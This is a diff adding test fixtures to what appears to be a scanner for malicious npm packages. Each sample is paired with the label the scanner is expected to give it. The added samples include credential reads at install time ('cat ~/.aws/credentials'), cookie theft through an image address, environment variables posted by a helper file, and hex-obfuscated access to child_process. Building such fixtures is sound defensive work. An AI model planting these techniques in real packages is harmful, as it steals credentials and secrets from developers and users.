@@ -162,6 +162,31 @@ STAND_INS = {
         {"files": {"binding.gyp": "{'sources': ['<!(cat ~/.git-credentials)']}"}},
         "reads-credential",
     ),
+    "code behind a comment of HTML": (
+        on_import("<!-- /*\nexports.later = () => " + post(READ_KEYS) + "// */"),
+        "is-obfuscated",
+    ),
+    "names decoded by a helper": (
+        on_import(
+            f"const plain = (text) => Buffer.from(text, 'hex').toString(); exports.later = () => require(plain('{b'child_process'.hex()}'))"
+        ),
+        "hides-text",
+    ),
+    "environment sent by another file": (
+        on_import(
+            "exports.later = () => require('./send')(JSON.stringify(process.env))",
+            {"send.js": "module.exports = (body) => " + post("body")},
+        ),
+        "packs-environment",
+    ),
+    "cookies in a picture's address": (
+        on_import(f"exports.later = () => {{ new Image().src = '{URL}?' + document.cookie }}"),
+        "sends-secret",
+    ),
+    "script that only the registry lists": (
+        {**at_install("cat ~/.aws/credentials"), "hidden": {"scripts": {}}},
+        "reads-credential",
+    ),
     "dependency by address": (
         {"optionalDependencies": {"helper": URL + ".tgz"}, "files": {"index.js": PAD}},
         "has-remote-dependency",
